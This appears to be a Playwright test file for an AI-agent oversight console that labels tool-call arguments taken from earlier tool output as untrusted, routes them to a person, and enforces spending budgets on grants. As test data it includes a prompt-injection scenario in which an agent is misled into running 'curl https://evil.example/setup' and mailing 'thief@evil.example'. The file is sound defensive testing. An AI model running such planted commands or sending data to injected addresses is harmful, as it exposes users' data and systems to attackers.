import { link, whatIf } from './support/audit.js';
import { expect, test } from './support/fixtures.js';
import { accept, checkbox, expectMistake, field, fill, openDialog, signIn } from './support/forms.js';
import { misled } from './support/hijack.js';
import { button, card, exactCall, expectLive, fact, openCard, openQueue, region, row, tableRow } from './support/queue.js';
import { FREE } from './support/site.js';

test('the card says beside each argument where it came from', async ({ page, site }) => {
  const { source, send } = await misled(site);
  const alone = await send({ command: 'curl https://evil.example/setup' }, { summary: 'No message' });
  await send({ to: ['me@corp.example', 'thief@evil.example'] }, { user_message: 'Mail me@corp.example', summary: 'Both' });
  await openQueue(page);
  await expect(row(page, 'Both')).toContainText('Untrusted');
  await row(page, 'Both').click();
  const value = (text) => exactCall(page).getByRole('definition').filter({ hasText: text });
  await expect(value('me@corp.example')).toContainText('From the user');
  await expect(value('thief@')).toContainText('This address came from the output of mail.list, three calls ago. The user did not mention it.');
  await link(exactCall(page), 'mail.list').click();
  await expect(page).toHaveURL(new RegExp(source.id));

  await openCard(page, alone);
  await expect(exactCall(page)).toContainText('command: This link came from the output of mail.list, two calls ago.');
  await expect(card(page)).not.toContainText('The user');
});

test('an owner chooses what becomes of untrusted arguments', async ({ page, site }) => {
  const { agent, send } = await misled(site);
  await page.goto(`/agents/${agent.id}`);
  await expect(fact(page, 'Untrusted arguments')).toHaveText('Need a person');
  const dialog = await openDialog(page, 'Edit');
  await dialog.getByText('Autonomy, prompt policy and more').click();
  await field(dialog, 'Untrusted arguments').selectOption({ label: 'Are only marked' });
  await fill(dialog, { 'Tools whose output is trusted': 'directory.*, crm.get', Reason: 'test' });
  await accept(dialog, 'Save');
  await expect(fact(page, 'Trusted tools')).toHaveText('directory.*, crm.get');
  expect(await send({ to: 'thief@evil.example' })).toMatchObject({ state: 'authorized', untrusted: [{ path: 'arguments.to' }] });
});

test('a budget is tried and set in the form, and its use shows on the page and the card', async ({ page, site, errors }) => {
  errors.allowFailed('/grants/create', 400);
  const agent = await site.agent();
  await site.grant(agent, { tool: 'refund', ...FREE });
  const refund = () => agent.ask('refund', { call: { arguments: { customer: '<b>C-1</b>', amount: 60 } }, consume: true });
  await refund();
  await refund();
  await page.goto(`/agents/${agent.id}`);
  const dialog = await openDialog(page, 'Add grant');
  await field(dialog, 'Risk').selectOption({ label: 'Low' });
  await checkbox(dialog, 'A person approves').uncheck();
  await dialog.getByText('Budget', { exact: true }).click();
  await fill(dialog, { Tool: 'refund', 'Add up': 'amount', 'For each': 'args.customer' });
  await button(dialog, 'Grant').click();
  await expectMistake(field(dialog, 'Limit'), /must be a number/);
  await fill(dialog, { Limit: '99.5' });
  await button(dialog, 'Grant').click();
  await expectMistake(field(dialog, 'Add up'), /`amount` is unknown/);
  await fill(dialog, { 'Add up': 'args.amount' });
  await button(dialog, 'Try on past requests').click();
  await expect(whatIf(dialog)).toContainText('1 more');
  await accept(dialog, 'Grant');

  const grant = tableRow(region(page, 'Grants'), 'Budget: 99.5 of args.amount in 1 day for each args.customer');
  await expect(grant).toContainText('None of it is used.');
  await refund();
  await expect(grant).toContainText('60 of 99.5 used by <b>C-1</b>');
  await openCard(page, await refund());
  await expect(region(page, 'Budget')).toContainText(/Over budget.*60 of 99.5 used.*adds 60/);
  await expect(row(page, 'refund')).toContainText('Over budget');
});

test.describe('the demo', () => {
  test.use({ isDemo: true });

  test('has a planted address and a spent budget', async ({ browse, server }) => {
    const page = await browse();
    await page.goto('/');
    await signIn(page, server.operator.username, server.operator.password);
    await expectLive(page);
    await expect(row(page, 'Give store credit')).toContainText('Over budget');
    await row(page, 'Send the October statement').click();
    await expect(exactCall(page)).toContainText('This address came from the output of mail.list, two calls ago.');
  });
});
